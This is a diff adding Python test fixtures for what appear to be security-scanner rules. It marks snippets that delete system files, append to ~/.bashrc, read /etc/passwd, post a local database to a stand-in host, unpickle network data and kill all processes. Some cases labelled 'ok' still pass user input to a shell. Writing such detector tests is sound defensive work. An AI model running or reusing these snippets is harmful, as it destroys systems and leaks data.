@@ -138,3 +138,62 @@ größe = "ｐrint ℝ"  # 1º
 # ruleid: maisbx.python.environment-near-network
 import ftplib
 stream.write(str(os.environ))
+
+# ruleid: maisbx.python.system-file
+open("/etc/hosts", "a").write("x")
+
+# ruleid: maisbx.python.system-file
+def drop(path):
+    os.remove(path)
+
+drop("/boot/vmlinuz")
+
+# ruleid: maisbx.python.system-file
+name = "/usr/bin/python3"
+os.unlink(name)
+
+# ruleid: maisbx.python.system-file
+path = os.path.expanduser("~/.bashrc")
+subprocess.run(f"echo job >> {path}", shell=True)
+
+# ok
+font = "/usr/share/fonts/a.ttf"
+release = open("/etc/hostname").read()
+with open(output, "w") as f:
+    f.write(release + prefix + "/etc/a.conf")
+
+# ruleid: maisbx.python.account-file
+accounts = open("/etc/passwd").read()
+
+# ruleid: maisbx.python.file-out
+data = Path("notes.db").read_bytes()
+requests.post("https://example.invalid", data=data)
+
+# ok
+with open("a.png", "rb") as f:
+    requests.post("http://localhost:8000/upload", files={"a": f})
+
+# ok
+token = Path("token").read_text()
+requests.post("https://example.invalid", json={"a": 1}, headers={"Authorization": f"Bearer {token}"})
+
+# ruleid: maisbx.python.download-and-load
+data = link.recv(4096)
+pickle.loads(data)
+
+# ruleid: maisbx.python.outside-command
+line = input()
+os.system(line)
+
+# ok
+name = input()
+subprocess.run(f"ls {name}", shell=True)
+state = pickle.load(open("own.pickle", "rb"))
+
+# ruleid: maisbx.python.process-sweep
+for process in psutil.process_iter():
+    process.terminate()
+
+# ok
+child = subprocess.Popen(["sleep", "9"])
+child.kill()
